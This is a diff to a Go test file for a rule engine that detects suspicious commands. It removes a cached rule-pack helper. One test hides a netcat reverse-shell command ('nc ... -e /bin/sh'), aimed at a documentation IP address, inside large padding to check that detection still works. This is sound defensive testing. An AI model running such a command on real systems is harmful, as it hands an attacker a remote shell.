@@ -7,7 +7,6 @@ import (
 	"slices"
 	"strconv"
 	"strings"
-	"sync"
 	"testing"
 
 	"cel.dev/cel-go/cel"
@@ -17,8 +16,6 @@ import (
 
 	"github.com/clawtrail/clawtrail/internal/event"
 )
-
-var ours = sync.OnceValue(Builtin)
 
 func must(tb testing.TB, err error) {
 	tb.Helper()
@@ -185,7 +182,7 @@ func examples(tb testing.TB, rules []*Rule) (events []*event.Event) {
 }
 
 func TestBuiltinRules(t *testing.T) {
-	pack := ours()
+	pack := Builtin()
 	if len(pack.Rules) < 40 || pack.Problems != nil {
 		t.Fatalf("%d rules, and %v", len(pack.Rules), pack.Problems)
 	}
@@ -247,11 +244,11 @@ func TestFieldsReadAsInTheEventsJSON(t *testing.T) {
 }
 
 func TestPaddingHidesNothing(t *testing.T) {
-	g := engineOf(t, ours().Rules...)
+	g := engineOf(t, Builtin().Rules...)
 	for _, filler := range []string{" ", "x", "curl rm -r cat sh ", "\xff", "é"} {
 		padding := strings.Repeat(filler, 1<<20/len(filler))
 		hits := g.Match(ran(padding + "\nnc 192.0.2.1 1 -e /bin/sh\n" + padding))
-		if !slices.Contains(hits, Hit{Rule: ours().Find("reverse-shell")}) {
+		if !slices.Contains(hits, Hit{Rule: Builtin().Find("reverse-shell")}) {
 			t.Errorf("hidden by %q", filler)
 		}
 	}
